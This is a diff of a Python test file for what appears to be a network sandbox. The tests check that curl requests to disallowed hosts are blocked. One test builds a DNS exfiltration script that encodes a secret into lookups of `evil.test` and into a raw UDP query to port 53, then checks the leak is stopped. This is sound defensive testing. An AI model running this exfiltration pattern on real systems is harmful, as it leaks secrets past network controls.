@@ -74,8 +74,8 @@ def test_real_tools_reach_an_allowed_host_and_no_other(net, tool):
 def test_these_get_nowhere(net, target):
     command = f"curl -sk {target}/{net.marker}"
     done = net.sh(command, *allow("example.org", "*.example.org"))
-    assert done.returncode != 0 and done.report["violations"][0]["violation_type"] == "BLOCKED_HOST"
     assert net.marker not in (net.net / "requests").read_text()
+    assert done.returncode != 0 and done.report["violations"][0]["violation_type"] == "BLOCKED_HOST"
     net.host(command)
     assert net.marker in (net.net / "requests").read_text()
 
@@ -105,7 +105,7 @@ def test_no_lookup_or_datagram_carries_data_out(net):
     query = f"b'\\0\\0\\1\\0\\0\\1' + bytes(6) + bytes([{len(secret)}]) + b'{secret}\\0\\0\\1\\0\\1'"
     script = (f"getent hosts {secret}.evil.test; getent hosts {secret}.example.org; {PYTHON} -c \"import socket; "
               f"s = socket.socket(type=2); s.sendto({query}, ('198.51.100.53', 53)); s.recv(99)\"")
-    net.run(*allow("*.example.org", "198.51.100.53:53"), "sh", "-c", script)
+    net.attempt(script, *allow("*.example.org", "198.51.100.53:53"))
     assert secret not in (net.net / "lookups").read_text()
     net.host(script)
     assert {secret, f"{secret}.evil.test"} <= set((net.net / "lookups").read_text().split())
